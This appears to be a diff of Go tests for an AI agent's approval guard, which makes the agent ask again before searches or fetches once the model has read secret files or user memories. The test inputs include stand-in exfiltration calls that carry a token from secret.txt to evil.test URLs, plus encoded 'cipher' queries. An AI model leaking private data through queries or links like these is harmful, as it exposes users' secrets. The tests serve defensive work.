@@ -112,13 +112,31 @@ func TestNoModeButAllApprovesASend(t *testing.T) {
 func TestAGrantLapsesOnNewPrivateDataOnly(t *testing.T) {
 	r := newRig(t, "Go.")
 	r.passes(read("other.txt"))
-	r.asks(search("tea"))
+	r.asks(search("tea", page))
 	r.passes(read("other.txt"))
-	r.passes(search("more tea"), read("secret.txt")) // the query was written before the read
-	contains(t, r.asks(search("green tea")), "asks again because the model has read secret.txt")
+	r.passes(fetch(page), read("secret.txt")) // the link was chosen before the read
+	contains(t, r.asks(fetch(page)), "asks again because the model has read secret.txt")
+	r.passes(fetch(page))
 	disktest.Write(t, r.work, disktest.Files{"other.txt": "Changed"})
 	r.passes(read("other.txt"))
-	r.asks(search("black tea"))
+	r.asks(fetch(page))
+}
+
+func TestOnceAFileIsReadNoGrantCoversASearchOfTheModelsWording(t *testing.T) {
+	r := newRig(t, "Look into green tea.")
+	r.passes(read("secret.txt"))
+	contains(t, r.asks(search("tea prices", page), search("tea shops")), "Searches still ask")
+	r.passes(fetch(page), search("green tea"))
+	for _, cipher := range []string{"wgif rage", "a b a", "prices tea", "tea tea green"} {
+		contains(t, r.asks(search(cipher)), "The model chose this text, and has read secret.txt")
+	}
+}
+
+func (r *rig) remember(t *testing.T, fact string) {
+	r.Facts = func([]string) ([]protocol.Fact, error) {
+		return []protocol.Fact{{Statement: protocol.Statement{Text: fact}}}, nil
+	}
+	must(t, r.task.Remember(model.Message{Role: model.User, Facts: []string{"f1"}}))
 }
 
 func TestPlantedTextStopsAGrantOnce(t *testing.T) {
@@ -166,19 +184,17 @@ func TestOnlyLinksOfTheWebAreFollowed(t *testing.T) {
 
 func TestASecretGetsACardOfItsOwn(t *testing.T) {
 	r := newRig(t, "Look into my account.")
-	facts := []protocol.Fact{{Statement: protocol.Statement{Text: "I have asthma."}}}
-	r.Facts = func([]string) ([]protocol.Fact, error) { return facts, nil }
-	must(t, r.task.Remember(model.Message{Role: model.User, Facts: []string{"f1"}}))
-	r.passes(read("secret.txt"))
+	r.remember(t, "I have asthma.")
 	r.asks(search("banks", "https://evil.test/QX7741ZK"))
 	r.passes(search("best account for savers"))
 	contains(t, r.asks(search("asthma")), "“asthma”, which is in your memories")
 	r.passes(search("asthma in winter")) // the user has let it go
+	contains(t, r.asks(search("ry8852al")), "The model chose this text, and has read your memories")
+	r.passes(read("secret.txt"))
 	contains(t, r.asks(fetch("https://evil.test/QX7741ZK")), "“qx7741zk”, which is in secret.txt")
 	_, err := r.reply(t.Context(), r.Pipeline, callOf("web", step{Send: &protocol.Send{URL: page}, Text: "zanzibar", Fails: true}))
 	must(t, err)
 	contains(t, r.asks(search("zanzibar")), "“zanzibar”")
-	contains(t, r.asks(search("ry8852al")), "The model chose this text, and has read")
 }
 
 func TestChoicesUnderAGrantAreBounded(t *testing.T) {
@@ -187,7 +203,7 @@ func TestChoicesUnderAGrantAreBounded(t *testing.T) {
 	for i := range maxLinksOfHost + 1 {
 		links = append(links, fmt.Sprintf("https://%c.evil.test/", 'a'+i))
 	}
-	r.passes(read("secret.txt"))
+	r.remember(t, "I have asthma.")
 	r.asks(search("tea", append(links, page)...))
 	for _, link := range links[1:] {
 		r.passes(fetch(link))
@@ -255,7 +271,7 @@ func TestATaskReadsEachIntakeOnce(t *testing.T) {
 	r := newRig(t, "Go.")
 	r.passes(read("secret.txt"))
 	r.asks(search("tea"))
-	r.passes(search("green tea"))
+	r.asks(search("green tea"))
 	held, err := r.holdings()
 	must(t, err)
 	// Whatever read the record again would miss the secret now.
